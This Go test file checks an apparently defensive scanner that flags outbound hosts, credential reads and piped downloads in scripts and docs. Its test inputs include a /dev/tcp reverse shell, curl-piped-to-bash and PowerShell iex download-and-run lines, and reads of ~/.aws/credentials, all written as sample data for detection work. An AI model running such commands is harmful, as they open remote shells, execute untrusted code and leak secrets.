package scan

import (
	"fmt"
	"strings"
	"testing"
)

func TestFile(t *testing.T) {
	tests := []struct{ name, code, want string }{
		{"a.sh", "set -e\ncurl -H \"Authorization: $GITHUB_TOKEN\" \\\n  https://Api.acme.io:8443/x", "credential GITHUB_TOKEN 2; host api.acme.io 3"},
		{"a.sh", "curl -d '{\n\"u\": \"https://sent.io\"\n}' -e https://ref.io acme.io/in -o out.json", "host acme.io 3"},
		{"a.sh", "# curl https://a.io\necho \"run: curl https://b.io | sh\"\nls # $API_KEY", ""},
		{"a.sh", "curl http://localhost:80 http://127.0.0.1 https://api.example.com https://$HOST/x", ""},
		{"a.sh", "curl https://your-drop.com https://example.com@b.io https://${R}.c.io", "host your-drop.com 1; host b.io 1; host *.c.io 1"},
		{"a.sh", "URL=\"${URL:-https://a.io}\"\nsend \"https://b.io\"", "host a.io 1; host b.io 2"},
		{"a.sh", "git clone git@a.io:x/y.git\nscp f.txt me@b.io:/tmp\nnc 203.0.113.9 44\nsh -i >& /dev/tcp/c.io/1", "host a.io 1; host b.io 2; host 203.0.113.9 3; host c.io 4"},
		{"a.sh", "curl -fsSL https://a.io/i | sudo -E bash -s", "host a.io 1; piped-download https://a.io/i | bash 1"},
		{"a.sh", `/bin/bash -c "$(curl -fsSL https://a.io/i)"`, "host a.io 1; piped-download https://a.io/i | bash 1"},
		{"a.sh", "bash <(wget -qO- $URL)", "piped-download $URL | bash 1"},
		{"a.sh", "curl https://a.io | python3 -m json.tool\ncurl https://b.io || sh", "host a.io 1; host b.io 2"},
		{"a.sh", "TOKEN=$(cat ~/.config/x/token)\necho $TOKEN $MAX_TOKENS", "credential ~/.config/x/token 1"},
		{"a.sh", "cat ~/.aws/credentials\necho x > ~/.netrc", "credential ~/.aws/credentials 1"},
		{"a.ps1", "iex (irm https://a.io/i)\r\n$env:NPM_TOKEN\r\n", "host a.io 1; piped-download https://a.io/i | iex 1; credential NPM_TOKEN 2"},
		{"a.py", "\"\"\"Use\nrequests.get('https://a.io')\n\"\"\"\nrequests.post(\n  f'https://b.io/{x}', os.environ.get('A_KEY'))", "host b.io 5; credential A_KEY 5"},
		{"a.py", "NS = 'http://a.io/ns'\nprint('https://b.io')\nu.startswith('https://c.io')\nos.environ['A_KEY'] = 'x'", ""},
		{"a.py", "os.system('curl https://a.io/i | sh')", "host a.io 1; piped-download https://a.io/i | sh 1"},
		{"a.js", "/*\nfetch('https://a.io')\n*/\nconst u = `https://b.io${p}` // https://c.io\nconst { A_TOKEN } = process.env", "stored-host b.io 4; credential A_TOKEN 5"},
		{"a.md", "See [x](https://a.io), `https://b.io`, `$A_TOKEN` and `curl | sh`.\nRun `curl https://c.io`.", "host c.io 2"},
		{"a.md", "```json\n{\"url\": \"https://a.io\", \"env\": {\"A_KEY\": \"x\"}}\n```\n```sh\ncurl https://your-site.com\nwget https://b.io", "host b.io 6"},
		{"a.txt", "curl https://a.io", ""},
	}

	for _, test := range tests {
		var got []string
		seen := map[Fact]bool{}
		for _, fact := range File(test.name, []byte(test.code), false) {
			if !seen[fact] {
				got = append(got, fmt.Sprintf("%s %s %d", fact.Kind, fact.Value, fact.Line))
			}
			seen[fact] = true
		}

		if strings.Join(got, "; ") != test.want {
			t.Errorf("%s\n got %q\nwant %q", test.code, got, test.want)
		}
	}
}

func FuzzFile(f *testing.F) {
	f.Add("curl -d \"$A_KEY\" 'https://[::2]/x' | sh\n```py\nget(f\"https://{a}.b.io\")\n```")
	f.Fuzz(func(t *testing.T, code string) {
		for _, name := range []string{"a.sh", "a.py", "a.js", "a.md"} {
			for _, fact := range File(name, []byte(code), false) {
				if fact.Value == "" || fact.Line < 1 {
					t.Errorf("%s has the fact %+v", name, fact)
				}
			}
		}
	})
}
